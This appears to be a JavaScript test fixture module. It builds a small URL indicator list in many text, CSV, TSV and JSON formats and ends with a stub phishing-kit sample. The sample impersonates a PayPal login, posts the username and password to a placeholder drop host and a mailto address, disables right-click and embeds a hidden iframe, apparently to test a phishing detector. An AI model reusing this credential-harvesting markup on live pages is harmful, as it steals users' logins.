export const URLS = ["https://one.example/a,b;c", "not a url", "two[.]example/x"];
const records = URLS.map((url, id) => ({ id, note: 'a "]}" b', URL: url }));
const rows = (delimiter) => URLS.map((url, id) => `${id}${delimiter}"${url}"\n`).join("");
export const LISTS = {
  "plain.txt": URLS.join("\n"),
  "windows.txt": `\ufeff# from the mail filter\r\n${URLS.join("\r\n\r\n")}\r\n`,
  "headed.txt": `URL\n${URLS.join("\n")}\n`,
  "one-column.csv": `${URLS.join("\n")}\n`,
  "comma.csv": `id,url\n${rows(",")}`,
  "semicolon.txt": `id;Link\n${rows(";")}`,
  "no-header.tsv": rows("\t"),
  "other-header.csv": `id,indicator\n${rows(",")}`,
  "strings.json": JSON.stringify(URLS),
  "objects.json": JSON.stringify(records, null, 2),
  "wrapped.json": JSON.stringify({ count: 3, urls: URLS }, null, 2),
  "lines.jsonl": records.map((record) => JSON.stringify(record)).join("\n"),
};

export const KIT = `<title>Log in to PayPal</title><body oncontextmenu="return false">
  <FORM ACTION="https://drop&#46;example/take.php"><input name=user><input TYPE=Password></FORM>
  <form action="mailto:drop@example.com"></form>
  <a href="#">a</a><a href="javascript:void(0)">b</a><a href="https://other.example/">c</a>
  <img src="//other.example/1.png"><script src="https://other.example/2.js"></script><link rel=icon href="//other.example/3">
  <iframe src="https://frame.example/" style="display: none"></iframe>`;
